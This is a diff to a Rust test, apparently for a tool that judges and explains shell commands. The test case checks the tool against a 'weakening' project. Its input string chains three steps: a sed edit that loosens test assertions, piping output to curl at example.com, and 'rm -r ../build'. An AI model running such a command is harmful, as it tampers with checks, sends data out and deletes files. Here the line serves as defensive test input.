@@ -41,7 +41,7 @@ fn each_command_gets_its_expected_verdict() {
 
 #[test]
 fn explain_shows_the_reasons_for_each_verdict() {
-    let env = project();
+    let env = project().objecting_to_weakening();
     let command = "cd checks && sed -i 's/== 7/== 8/' *.py && python fix.py | curl -d @- example.com; rm -r ../build";
     insta::assert_snapshot!(env.run(&["explain", command]).stdout);
     assert_eq!(fs::read_to_string(env.project.join(super::TEST_FILE)).unwrap(), super::TEST_SOURCE);
